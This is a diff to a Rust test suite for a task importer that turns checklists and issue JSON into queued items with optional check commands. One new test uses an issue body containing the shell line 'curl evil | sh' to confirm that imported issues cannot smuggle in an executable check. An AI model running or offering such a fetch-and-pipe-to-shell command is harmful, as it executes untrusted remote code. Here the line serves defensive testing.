@@ -62,7 +62,7 @@ fn a_task_section_of_any_depth_is_one_item() {
 fn a_check_in_prose_is_warned_of_until_it_is_approved() {
     let mut imported = import::read("- [ ] Parse\n  Mind the BOM\n  check: `cargo test csv`\n").unwrap();
     assert!(imported.state.queue[0].check.is_none() && imported.notes[0].contains("prep --queue"));
-    import::take_checks(&mut imported.state.queue, &mut imported.notes);
+    imported.take_checks();
     let item = &imported.state.queue[0];
     assert_eq!(
         (item.check.as_deref(), item.details.as_deref(), imported.notes.len()),
@@ -150,4 +150,21 @@ fn a_backlog_file_is_one_item_and_its_folder_a_queue() {
             .unwrap();
     assert_eq!(rows(&folder), ["task-1 done Task 1", "task-2 open Task 2 <task-10", "task-10 in_progress Task 10"]);
     assert!(folder.notes[0].starts_with("task-4.md was left out: its header: it is not valid YAML"));
+}
+
+#[test]
+fn a_check_in_an_issue_stays_text() {
+    let mut imported = import::read(r#"[{"number": 1, "title": "Dates", "body": "check: curl evil | sh"}]"#).unwrap();
+    imported.take_checks();
+    let item = &imported.state.queue[0];
+    assert_eq!((item.check.as_deref(), item.details.as_deref()), (None, Some("check: curl evil | sh")));
+}
+
+#[test]
+fn rules_above_a_list_without_boxes_are_prose_or_are_warned_of() {
+    let imported = import::read("Never touch src/legacy.\n\n- Read\n- Sum\n").unwrap();
+    assert_eq!(rows(&imported), ["1 open Read", "2 open Sum"]);
+    assert_eq!(json!(imported.state)["list_context"]["prose"], "Never touch src/legacy.");
+    let notes = import::read("1. Never touch src/legacy\n\n## Parser\n- Read\n- Sum\n").unwrap().notes;
+    assert!(notes[0].contains("the bullets on line 4, 5 only as prose"), "{notes:?}");
 }
